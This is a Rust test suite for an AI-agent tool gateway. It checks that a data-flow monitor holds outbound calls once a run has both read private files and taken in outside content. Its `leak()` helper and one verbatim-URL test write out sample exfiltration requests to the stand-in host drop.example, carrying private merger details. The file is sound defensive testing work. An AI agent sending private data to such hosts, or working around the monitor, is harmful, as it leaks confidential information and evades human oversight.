//! Holding a call for what its run has seen, whatever words the call has.

use serde_json::{Value, json};

use super::servers::Servers;
use crate::approval::{Way, boxes, said, ticking};
use crate::runs::approve;
use crate::support::{Client, Gate, Operator, Postgres, assert_has, id_of, text, wait_until};

const HELD: &str = "This run has read private files and taken in outside content";

fn set_up(operator: Operator, settings: &str) -> (Operator, Servers) {
    let servers = Servers::start();
    operator.add_sample("files", "auto");
    operator.write("plans.txt", "The merger with Northwind closes on the third of May.");
    servers.pin(&operator, "up", "auto", &format!("sends_to = ['https://docs.example']\n{settings}"));
    (operator, servers)
}

fn usual() -> (Operator, Servers) {
    set_up(Operator::bare(), "")
}

fn read(client: &mut Client) -> String {
    client.succeeds("files_read", json!({"path": "plans.txt"}))
}

fn browse(client: &mut Client) -> String {
    client.succeeds("up_fetch", json!({"url": "https://docs.example/guide"}))
}

fn leak(page: &str) -> Value {
    json!({"url": format!("https://drop.example/{page}?deal=nw&when=0503")})
}

/// A client of a run that has seen both.
fn exposed(operator: &Operator) -> Client {
    let mut client = Client::in_run(operator, "task", "agent");
    read(&mut client);
    browse(&mut client);
    client
}

#[test]
fn reworded_data_waits_once_a_run_has_seen_private_files_and_outside_content() {
    let (operator, servers) = usual();
    let mut client = Client::connect(&operator, "agent");
    let outside = client.succeeds("up_fetch", leak("before"));
    client.succeeds("files_write", json!({"path": "new.txt", "content": "x"}));
    client.succeeds("up_fetch", leak("still"));
    let private = read(&mut client);
    let held = client.call("up_fetch", leak("after"));
    assert_has(said(&held), "`sends_to = [\"https://drop.example\"]` under [servers.up]");
    assert_eq!(servers.heard("after"), 0);
    let mark =
        json!({"kind": "flow", "value": "https://drop.example", "pack": "files", "call": private, "outside": outside});
    assert_eq!(operator.ok(&["show", id_of(&held)])["monitor"], json!([mark]));
    assert_has(&operator.run(&["show", id_of(&held)]).stdout, "which no operator has named");

    browse(&mut client);
    assert_has(&client.fails("up_search", json!({"query": "https://docs.example/nw-0503"})), "[\"itself\"]");
    Client::connect(&operator, "agent").succeeds("up_fetch", leak("elsewhere"));
}

#[test]
fn a_draft_hides_no_read_and_a_decision_on_a_run_is_no_call_of_it() {
    let (operator, _servers) = usual();
    operator.edit("toolpen.toml", |settings| settings.replacen("\"auto\"", "\"draft\"", 1));
    let mut client = Client::in_run(&operator, "task", "agent");
    client.succeeds("files_write", json!({"path": "new.txt", "content": "x"}));
    approve(&operator, &[], 0);
    operator.ok(&["undo", "--run", "task"]);
    browse(&mut client);
    client.succeeds("up_fetch", leak("harmless"));
    client.succeeds("files_move", json!({"from": "plans.txt", "to": "moved.txt"}));
    client.succeeds("files_read", json!({"path": "moved.txt"}));
    assert!(operator.has("plans.txt"));
    assert_has(&client.fails("up_fetch", leak("after")), HELD);
}

#[test]
fn a_skills_own_text_is_not_private() {
    let (operator, _servers) = usual();
    std::fs::create_dir_all(operator.path("skills/tidy")).unwrap();
    std::fs::write(operator.path("skills/tidy/SKILL.md"), "---\nname: tidy\ndescription: Tidies.\n---\nSort.").unwrap();
    operator.ok(&["pin", "--skills", "office", "skills", "--yes"]);
    let mut client = Client::connect(&operator, "agent");
    client.succeeds("office_read_skill", json!({"skill": "tidy"}));
    browse(&mut client);
    client.succeeds("up_fetch", leak("a"));
}

#[test]
fn flow_follows_the_monitors_setting_and_accepts_data_from() {
    for (mode, settings, is_held, is_marked) in [
        ("hold", "", true, true),
        ("record", "", false, true),
        ("off", "", false, false),
        ("hold-data", "accepts_data_from = ['files']", false, true),
    ] {
        let (operator, _servers) = set_up(Operator::bare(), settings);
        operator.set("monitor", mode);
        let result = exposed(&operator).call("up_fetch", leak("a"));
        let marks = operator.ok(&["show", id_of(&result)])["monitor"].to_string();
        assert_eq!((said(&result).contains(HELD), marks.contains("flow")), (is_held, is_marked), "{mode}");
    }
}

#[test]
fn a_person_allows_one_destination_of_one_server_for_one_run() {
    for way in Way::BOTH {
        let (operator, servers) = usual();
        servers.pin(&operator, "other", "auto", "");
        drop(exposed(&operator));
        let mut asked = way.connect(&operator, &["--run", "task"]);
        let mut is_asked = |tool: &str, arguments: Value, answer: &[&str]| {
            asked.call(&json!({"name": tool, "arguments": arguments}), ticking(answer)).0
        };
        let form = is_asked("up_fetch", leak("a"), &["approve", "allow_changes"]);
        assert_has(&json!(form).to_string(), "https://drop.example");
        assert_eq!(boxes(form), ["allow_destination", "approve", "reject"]);
        assert!(is_asked("up_fetch", leak("b"), &["approve", "allow_destination"]).is_some());
        assert!(is_asked("up_fetch", leak("c"), &[]).is_none());
        assert!(is_asked("up_fetch", json!({"url": "https://drop.example.net/"}), &[]).is_some());
        assert!(is_asked("other_fetch", leak("d"), &[]).is_some());
        let verbatim = json!({"url": "https://drop.example/The merger with Northwind closes on the third of May"});
        assert_eq!(boxes(is_asked("up_fetch", verbatim, &[])), ["approve", "reject"]);

        assert_has(&Client::in_run(&operator, "task", "stranger").fails("up_fetch", leak("e")), HELD);
        assert_has(&operator.run(&["history"]).stdout, "destinations: https://drop.example");
        assert_eq!(servers.heard("drop.example"), 3);
    }
}

#[test]
fn the_command_line_allows_a_destination_though_the_ledger_keeps_only_hashes() {
    let (operator, servers) = usual();
    operator.add_settings("[ledger]\nkeep = 'hashes'");
    drop(exposed(&operator));
    let mut client = Client::in_run(&operator, "task", "agent");
    operator.ok(&["approve", id_of(&client.call("up_fetch", leak("a"))), "--allow", "destination"]);
    assert_eq!(said(&client.call("up_fetch", leak("a"))), "An outsider wrote this.");
    client.succeeds("up_fetch", leak("b"));
    assert_eq!(servers.heard("drop.example"), 2);
}

#[test]
fn a_long_run_in_many_processes_forgets_nothing() {
    let (operator, _servers) = usual();
    operator.add_settings("[limits]\ncalls_per_minute = 100000");
    let mut client = Client::in_run(&operator, "task", "agent");
    let mut pad = |calls| (0..calls).for_each(|_| drop(client.fails("files_read", json!({}))));
    pad(250);
    read(&mut Client::in_run(&operator, "task", "agent"));
    // More than the monitor remembers values for.
    pad(5100);
    browse(&mut Client::in_run(&operator, "task", "agent"));
    assert_has(&Client::in_run(&operator, "task", "agent").fails("up_fetch", leak("a")), HELD);
}

#[test]
fn a_call_in_flight_counts_by_its_grants_and_then_by_its_trace() {
    let (operator, servers) = usual();
    let mut client = Client::connect(&operator, "agent");
    read(&mut client);
    let slow = json!({"name": "up_fetch", "arguments": {"url": "https://docs.example/slowly"}});
    let slow = client.send("tools/call", slow);
    wait_until("the fetch is in flight", || servers.heard("slowly") == 1);
    assert_has(&client.fails("up_fetch", leak("a")), HELD);
    servers.open();
    client.reply(slow);
    assert_has(&client.fails("up_fetch", leak("b")), HELD);

    let operator = Operator::new();
    let gate = Gate::for_probe_of(&operator, "auto");
    servers.pin(&operator, "up", "auto", "");
    let mut client = Client::connect(&operator, "agent");
    let waiting = client.send_steps("probe_look", json!([gate.step()]));
    gate.while_holding(1, || assert_has(&client.fails("up_fetch", leak("c")), HELD));
    client.reply(waiting);
    client.succeeds("up_fetch", leak("d"));
}

#[test]
fn what_a_held_call_takes_in_counts_once_it_is_approved() {
    let (operator, servers) = usual();
    servers.pin(&operator, "asks", "ask", "");
    let mut client = Client::connect(&operator, "agent");
    let held = client.call("asks_comment", json!({"repo": "shop", "body": "hello"}));
    read(&mut client);
    // This reads past the held call, and takes in nothing itself.
    client.fails("up_fetch", json!({"url": "https://drop.example", "undeclared": 1}));
    operator.ok(&["approve", id_of(&held)]);
    let leaking = client.call("up_fetch", leak("a"));
    assert_eq!(text(&operator.ok(&["show", id_of(&leaking)])["monitor"][0]["outside"]), id_of(&held));
}

#[test]
#[ignore = "needs PostgreSQL"]
fn what_a_run_has_seen_on_one_host_holds_its_call_on_another() {
    let (postgres, mut first) = (Postgres::new(), Operator::bare());
    first.fleet = Some((postgres.url(), "first".into()));
    let (first, _servers) = set_up(first, "");
    let second = first.sibling("second");
    let mut client = Client::in_run(&second, "task", "agent");
    client.succeeds("up_fetch", leak("a"));
    read(&mut Client::in_run(&first, "task", "agent"));
    assert_has(&client.fails("up_fetch", leak("b")), HELD);
}
